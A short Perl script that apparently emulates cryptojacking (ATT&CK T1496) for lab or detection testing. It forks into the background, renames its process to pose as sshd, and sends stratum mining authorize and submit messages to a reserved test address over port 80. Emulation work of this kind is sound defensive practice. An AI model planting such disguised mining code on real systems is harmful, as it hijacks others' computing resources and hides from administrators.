#!/usr/bin/perl
# T1496: hashes under a false name and talks to a pool on the web port.
use strict;
use warnings;
use IO::Socket::INET;
use Digest::SHA;
exit 2 unless -d '/usr/lib/startup';
alarm 30;
exit 0 if fork;
alarm 15;
$0 = 'sshd: user@notty';
my $s = IO::Socket::INET->new(PeerAddr => '198.51.100.150:80', Timeout => 3) or exit 1;
print $s qq({"id":2,"method":"mining.authorize","params":["LAB.rig1","x"]}\n);
my $h = 'lab';
$h = Digest::SHA::sha256_hex($h) for 1 .. 30000;
print $s qq({"id":3,"method":"mining.submit","params":["LAB.rig1","$h"]}\n);
